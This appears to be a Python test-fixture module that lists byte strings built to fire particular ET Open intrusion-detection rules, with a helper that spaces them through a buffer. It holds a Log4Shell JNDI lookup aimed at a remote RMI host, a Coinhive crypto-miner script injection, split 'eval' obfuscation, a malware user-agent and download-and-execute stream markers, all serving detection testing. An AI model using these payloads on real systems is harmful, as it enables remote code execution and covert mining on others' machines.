"""Texts that fire the ET Open rules whose sids are beside them."""

from collections.abc import Sequence

AGENT = b"BlackSun"  # 2008983
HOST = b"www.example.tk"  # 2012810
QUERY = b"www.example.su"  # 2014169
DATAGRAM = b"${jndi:rmi://192.0.2.1/a}"  # 2034652
IN_BODIES = (
    b'"e"+"val"',  # 2017206
    b'"ev"+"al"',  # 2017207
    # 2024721
    b"<script src=coinhive.min.js></script><script>var m1n=new CoinHive.User('k'); m1n.start()",
)
IN_STREAMS = (
    b"e#o203kjl,!",  # 2013381
    b"DOWNLOADANDEXECUTE>",  # 2036565
)


def spread(attacks: Sequence[bytes], places: int) -> dict[int, bytes]:
    """The attacks at even distances, and the last in the very last place."""
    return {places * n // len(attacks) - 1: attack for n, attack in enumerate(attacks, 1)}
